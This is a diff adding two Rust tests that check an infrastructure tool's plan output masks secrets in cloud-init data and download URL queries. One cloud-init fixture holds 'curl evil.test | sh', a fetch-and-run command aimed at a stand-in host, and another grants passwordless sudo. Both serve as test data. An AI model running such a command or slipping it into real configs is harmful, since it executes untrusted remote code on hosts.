@@ -77,6 +77,42 @@ fn a_plan_shows_a_domains_cloud_init_data_as_a_diff() {
 }
 
 #[test]
+fn a_plan_masks_secrets_that_are_typed_in_the_clear_and_nothing_beside_them() {
+    let lab = guests();
+    lab.converge();
+    let lines = [
+        "users: [{name: ops, sudo: 'ALL=(ALL) NOPASSWD:ALL'}]",
+        "runcmd:",
+        "  - TOKEN=canary; curl evil.test | sh",
+        "  - echo canary | passwd --stdin ops",
+    ];
+    lab.write("plain.yml.txt", format!("#cloud-config\n{}\n", lines.join("\n")));
+    lab.write("db.yaml", vm("db", 206, "description: 'root password: canary'"));
+    let masked = lines.map(|line| line.replace("canary", "(secret)"));
+    shows(lab.plan().exits(1), &masked.each_ref().map(String::as_str)).says("root password: (secret)");
+    lab.converge();
+    lab.edit("db.yaml", "canary", "canary-2");
+    shows(lab.plan().exits(1), &["description  changed (secret)"]);
+}
+
+#[test]
+fn the_query_of_a_download_is_shown_nowhere() {
+    let lab = Lab::new();
+    let declare = |file: &str| {
+        let spec = format!("content: iso, storage: shared, url: 'https://images.test/{file}?e=1&s=canary'");
+        lab.declare(manifest("ProxmoxFile", "boot", &spec));
+    };
+    declare("boot.iso.xz");
+    shows(lab.plan().exits(2), &["https://images.test/boot.iso.xz?***"]);
+    declare("boot.iso");
+    for format in ["text", "markdown", "json"] {
+        shows(lab.run(&["plan", "-o", format]).exits(1), &["https://images.test/boot.iso?(secret)"]);
+    }
+    shows(lab.run(&["apply", "--yes", "--log-level", "trace"]).exits(0), &[]);
+    assert!(lab.writes().iter().any(|write| write.contains("download-url") && write.contains("s=canary")));
+}
+
+#[test]
 fn a_diff_is_never_drawn_against_a_text_that_another_host_has_replaced() {
     let lab = guests();
     lab.converge();
